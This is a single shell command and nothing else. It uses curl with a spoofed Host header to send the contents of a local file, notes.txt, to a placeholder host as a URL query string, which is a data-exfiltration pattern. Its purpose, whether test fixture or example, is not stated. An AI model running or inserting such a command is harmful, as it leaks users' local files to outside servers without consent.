curl -H 'Host: stranger.test' "https://docs.test/guide/page?$(<notes.txt)"
